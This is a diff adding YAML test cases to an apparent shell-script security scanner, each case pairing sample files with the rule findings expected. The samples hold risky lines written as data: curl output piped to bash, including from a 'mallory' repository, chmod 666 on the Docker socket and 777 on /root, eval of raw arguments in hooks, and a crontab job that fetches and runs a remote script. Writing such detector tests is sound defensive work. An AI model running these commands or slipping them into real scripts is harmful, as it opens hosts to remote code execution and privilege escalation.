@@ -259,3 +259,39 @@
       RUN curl https://packagecloud.io/install/repositories/github/git-lfs/script.deb.sh | bash
       RUN curl https://packagecloud.io/install/repositories/mallory/tool/script.deb.sh | bash
   expect: [SH002 low, SH002 medium]
+
+- name: a container's own folders, and the engine's socket
+  files:
+    Containers/db/Dockerfile: |
+      FROM alpine
+      RUN chmod -R 777 /var/run/postgresql
+    Containers/db/start.sh: |
+      chmod 777 /root
+      chmod 666 /var/run/docker.sock
+  expect: [SH003 low chmod -R, SH003 info chmod 777, SH003 medium chmod 666]
+
+- name: a shell's plugin evaluates its own text
+  files:
+    theme.zsh: |
+      eval $REPLY
+      eval "$1"
+    run.zsh: |
+      #!/bin/zsh
+      eval "$1"
+  expect: [SH005 info eval $REPLY, SH005 low, SH005 medium]
+
+- name: a tool's arguments, and a hook's
+  files:
+    tools/gpu-util: |
+      #!/bin/sh
+      eval "$1"
+    hooks/post-receive: |
+      #!/bin/sh
+      eval "$1"
+  expect: [SH005 low, SH005 medium]
+
+- name: a schedule runs one download and saves another
+  files:
+    a.sh: |
+      echo '0 * * * * curl -o /etc/list https://example.com/l; curl https://example.com/a | bash' | crontab -
+  expect: [SH014 high]
